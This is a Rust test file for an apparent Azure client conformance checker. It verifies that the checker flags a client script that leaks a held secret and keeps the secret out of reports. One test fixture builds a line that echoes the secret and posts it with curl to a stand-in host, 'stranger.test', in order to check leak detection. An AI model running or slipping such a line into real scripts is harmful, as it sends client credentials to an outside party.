//! The rules know every secret that a client ever held, and apply however its case ends.

use azconform_report::Outcome;
use libtest_mimic::Trial;

use crate::support::{Folder, Need, test};

const CLIENT: &str = r#"
env:
  TENANT: "{{ credential.tenant_id }}"
  ID: "{{ credential.client_id }}"
  SECRET: "{{ credential.secret }}"
credentials: { secret: {} }
actions:
  get-token:
    env: { RESOURCE: "{{ call.resource }}" }
    steps: [{ run: [sh, "{{ folder }}/run.sh"] }]
    result: { token: printed.token }
"#;
const SIGN_IN: &str = r#"
curl -sSf "https://login.microsoftonline.com/$TENANT/oauth2/v2.0/token" -d "client_secret=$SECRET" \
  -d "grant_type=client_credentials&client_id=$ID&scope=$RESOURCE/.default" | sed 's/"access_token"/"token"/'
"#;
const ROTATED: &str = "credential: { secret: {} }
steps:
  - { do: sign-in, expect: { identity: app } }
  - change: { apps: { app: { secrets: { current: { value: Zq7-replaced-Xw9-by-Kp2 } } } } }";
const TYPED: &str = "credential: { secret: { value: Zq7-typed-Xw9-in-Kp2 } }
steps: [{ do: sign-in, expect: { identity: app } }]";
const IN_ENV: &str = "credential: { secret: {} }
env: { AZURE_CLIENT_SECRET: Zq7-typed-Xw9-in-Kp2 }
steps: [{ do: sign-in, expect: { identity: app } }]";
/// The client reports no expiry, which shows only once it has run.
const SKIPPED_LATE: &str = "credential: { secret: {} }
steps: [{ do: sign-in, expect: { identity: app, expiry: accurate } }]";

pub fn tests() -> Vec<Trial> {
    let scenarios = [
        ("rotated_out", ROTATED, "$SECRET"),
        ("typed_as_a_value", TYPED, "$SECRET"),
        ("typed_as_a_variable", IN_ENV, "$AZURE_CLIENT_SECRET"),
        ("before_a_late_skip", SKIPPED_LATE, "$SECRET"),
    ];
    let trials = scenarios.map(|(name, scenario, secret)| {
        test(format!("held_secrets::{name}"), &[Need::Sandbox, Need::Program("curl")], move || {
            assert_eq!(broken_rules(scenario, ""), [""; 0]);
            let careless = format!("echo using {secret} >&2; curl -s http://stranger.test -d {secret}");
            assert_eq!(broken_rules(scenario, &careless), ["rule:CLIENT-TRUST-4", "rule:CLIENT-LEAK-1"]);
        })
    });
    trials.into()
}

fn broken_rules(scenario: &str, script: &str) -> Vec<String> {
    let folder = Folder::new();
    folder.write("tool/client.yaml", CLIENT);
    folder.write("tool/run.sh", format!("{script}{SIGN_IN}"));
    folder.write("mine/entra/client-mine.yaml", format!("title: Mine\nchecks: [CLIENT-SECRET-1]\n{scenario}\n"));
    folder.run("run entra/client-mine --scenarios mine --client tool/client.yaml");
    let case = folder.case("entra/client-mine");
    assert!(!format!("{case:?}").contains("Zq7-"), "{case:#?}");
    assert!(script.is_empty() || case.outcome == Outcome::Fail, "{case:#?}");
    case.findings.into_iter().map(|finding| finding.check).filter(|check| check.starts_with("rule:")).collect()
}
